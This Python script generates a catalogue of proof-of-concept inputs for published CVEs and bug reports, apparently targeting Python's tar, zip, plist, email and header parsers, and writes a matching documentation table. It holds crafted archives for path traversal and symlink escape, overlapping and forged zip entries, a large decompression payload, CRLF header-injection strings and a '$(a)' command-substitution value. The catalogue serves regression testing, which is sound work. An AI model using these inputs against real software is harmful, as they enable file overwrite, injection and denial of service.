"""Writes the catalogue's inputs under crashes/published/, and its table in docs/published.md.

Run it from the checkout's root: python3 -m scripts.make_published
"""

import bz2
import json
import lzma
import zlib
from pathlib import Path
from tarfile import AREGTYPE
from tarfile import DIRTYPE
from tarfile import GNUTYPE_LONGNAME
from tarfile import LNKTYPE
from tarfile import REGTYPE
from tarfile import SYMTYPE
from tarfile import XHDTYPE
from tarfile import TarInfo
from typing import Any

from scripts.builders.plist import PlistObject
from scripts.builders.plist import binary_plist
from scripts.builders.tar import tar_archive
from scripts.builders.tar import tar_member
from scripts.builders.zip import ZipBuilder

CATALOGUE = Path("crashes/published")
MANUAL = Path("docs/published.md")


def symlink(name: bytes, target: bytes) -> bytes:
    return tar_member(name, SYMTYPE, link=target)


def past_path_max() -> bytes:
    members, depth, long = [], 16, b"n" * 247
    for level in range(depth):
        members += [tar_member(b"s/" * level + long, DIRTYPE), symlink(b"s/" * level + b"s", long)]
    way_up = b"s/" * depth + b"u" * 254
    return tar_archive(*members, symlink(way_up, b"../" * depth), symlink(b"a", way_up + b"/.."))


def two_zip64_ends() -> bytes:
    out = ZipBuilder()
    shown, hidden = out.add("local", name=b"a"), out.add("local", name=b"b")
    out.add("central", of=shown)
    first = len(out.data)
    # The first end record's extensible data holds a central record and a second end record.
    out.add("end64", record_size=44 + 47 + 56)
    out.add("central", of=hidden)
    out.add("end64")
    out.add("locator", offset=first)
    out.add("end", count=0xFFFF, count_on_disk=0xFFFF)
    return out.data


def zip_of(name: bytes, **member: Any) -> bytes:
    out = ZipBuilder()
    out.add("central", of=out.add("local", name=name, **member))
    out.add("end")
    return out.data


def quoted_overlap() -> bytes:
    """The first member's stream quotes the second's header, and goes on into its stream."""
    data, quoted = b"x" * 1000, ZipBuilder()
    packed = zlib.compress(data)[2:-4]
    quoted.add("local", name=b"b", data=data, packed=packed, method=8)
    header = quoted.data.removesuffix(packed)
    quote = b"\0" + len(header).to_bytes(2, "little") + (~len(header) % 65536).to_bytes(2, "little")
    out, length = ZipBuilder(), len(quote + quoted.data)
    outer = out.add(
        "local", name=b"a", data=header + data, packed=quote, method=8, packed_size=length
    )
    inner = out.add("local", name=b"b", data=data, packed=packed, method=8)
    out.add("central", of=outer, packed_size=length)
    out.add("central", of=inner)
    out.add("end")
    return out.data


def sparse_with_a_size() -> bytes:
    stored = b"1\n7680\n512\n".ljust(512, b"\0") + b"x" * 512
    sparse = {"major": "1", "minor": "0", "name": "a", "realsize": "8192"}
    info = TarInfo("GNUSparseFile.0/a")
    info.pax_headers = {f"GNU.sparse.{key}": it for key, it in sparse.items()} | {"size": "1024"}
    info.size = len(stored)
    return tar_archive(info.tobuf() + stored)


def forged_size() -> bytes:
    """Two entries for one header get past the check for overlaps."""
    out = ZipBuilder()
    member = out.add("local", name=b"a", data=b"x")
    out.add("central", of=member, packed_size=0xFFFFFFFE)
    out.add("central", of=member)
    out.add("end")
    return out.data


ZEROS = bytes(1 << 25)
HUGE_DICTIONARY = b"\x5d\xff\xff\xff\xff" + bytes(16)

INPUTS = {
    "CVE-2024-0450": quoted_overlap(),
    "CVE-2024-6232": tar_archive(
        tar_member(b"pax", XHDTYPE, data=b"1" * 16000), tar_member(b"a", REGTYPE)
    ),
    "CVE-2024-8088": zip_of(b"//a"),
    "CVE-2025-13837": binary_plist(PlistObject(0x40, b"", length=1 << 32)),
    "CVE-2026-0672": b"a\r\nb: c",
    "CVE-2026-0865": b"a\r\nb: c",
    "CVE-2026-1502": b"a\r\nb: c",
    "CVE-2026-3276": ("//a" + "\u0301\u0316" * 12000).encode(),
    "CVE-2026-3644": b"a\r\nb: c",
    "CVE-2026-4519": b"-a",
    "CVE-2026-4786": b"%action-a",
    "CVE-2026-2297": b"folder sourceless module timestamp\n",
    "CVE-2026-3087": zip_of(b"C:a"),
    "CVE-2026-6100": bz2.compress(b"data"),
    "CVE-2026-15310": zip_of(b"a", data=ZEROS, packed=bz2.compress(ZEROS), method=12),
    "CVE-2024-12718": tar_archive(
        tar_member(b"a", DIRTYPE),
        symlink(b"b", b"a"),
        tar_member(b"b/..", DIRTYPE),
        symlink(b"b", b"."),
    ),
    "CVE-2025-4138": tar_archive(symlink(b"a", b"b/.."), symlink(b"b", b".")),
    "CVE-2025-4330": tar_archive(
        tar_member(b"a/b", DIRTYPE),
        symlink(b"c", b"a/b"),
        symlink(b"c/e", b"../../f"),
        symlink(b"c", b"a"),
        tar_member(b"g", LNKTYPE, link=b"c/e"),
    ),
    "CVE-2025-4435": tar_archive(tar_member(b"../a", REGTYPE)),
    "CVE-2025-4517": past_path_max(),
    "CVE-2025-8194": tar_archive(tar_member(b"a", REGTYPE), tar_member(b"b", REGTYPE, size=-512)),
    "CVE-2025-8291": two_zip64_ends(),
    "CVE-2025-13462": tar_archive(
        tar_member(b"././@LongLink", GNUTYPE_LONGNAME, data=b"a\0", dialect="gnu"),
        tar_member(b"a/", AREGTYPE, data=tar_member(b"b", REGTYPE), dialect="gnu"),
    ),
    "CVE-2026-7774": tar_archive(symlink(b"a/", b"..")),
    "CVE-2026-114583": tar_archive(symlink(b"", b".."), tar_member(b"a", REGTYPE)),
    "CVE-2024-7592": b'a="' + b"\\" * 24000 + b'"',
    "CVE-2025-6069": b"<a " * 1000,
    "CVE-2025-12084": b"<a>" * 500 + b"</a>" * 500,
    "CVE-2025-6075": b"$PATH" * 20000,
    "gh-146333": b"[a]\nb" + b" " * 5000 + b"c",
    "CVE-2024-9287": b"$(a)",
    "gh-152686": b"a!b",
    "CVE-2023-27043": b"To: a@b]<c@d>\n",
    "CVE-2024-6923": b"Subject: =?utf-8?q?a=0Ab:?= c\n",
    "CVE-2025-15366": b"a\r\nb",
    "CVE-2025-15367": b"a\r\nb",
    "gh-127794": b"a b: c\n",
    "gh-153823": b"Content-Disposition: attachment; filename=a'b\n",
    "gh-85255": b"<plist><date>0000-12-30T00:00:00Z</date></plist>",
    "gh-92936": b'a=1; b={"k":"v"}; c=3',
    "gh-121109": bz2.compress(tar_archive(tar_member(b"a", REGTYPE, data=bytes(1 << 23)))),
    "gh-136602": sparse_with_a_size(),
    "gh-151307": forged_size(),
    "gh-155649": HUGE_DICTIONARY,
}
# For the other ways to a bug, which its bug.json lists.
MORE_INPUTS = {
    "CVE-2024-6923/name": b"a\nb: c\n",
    "CVE-2026-3276/host": INPUTS["CVE-2026-3276"].removeprefix(b"//"),
    "CVE-2026-6100/xz": lzma.compress(b"data"),
    "gh-153823/twice": b"Content-Disposition: attachment; filename=''a\n",
    "gh-155649/zip": zip_of(b"a", data=b"x", packed=b"\x09\4\5\0" + HUGE_DICTIONARY, method=14),
}


def main() -> None:
    rows = []
    for name, content in MORE_INPUTS.items():
        (CATALOGUE / name).write_bytes(content)
    for name in sorted(INPUTS, key=lambda it: (it[0], *map(int, it.split("-")[1:]))):
        (CATALOGUE / name / "input").write_bytes(INPUTS[name])
        bug = json.loads((CATALOGUE / name / "bug.json").read_text())
        releases = f"{bug['affected']} | {', '.join(bug['fixed']) or 'None that was run'}"
        rows.append(
            f"| {name} | {bug['target']} | `{bug['symptom']}` | {bug['summary']} | {releases} |\n"
        )
    head, rule, _ = MANUAL.read_text().partition("|---|---|---|---|---|---|\n")
    MANUAL.write_text(head + rule + "".join(rows))


if __name__ == "__main__":
    main()
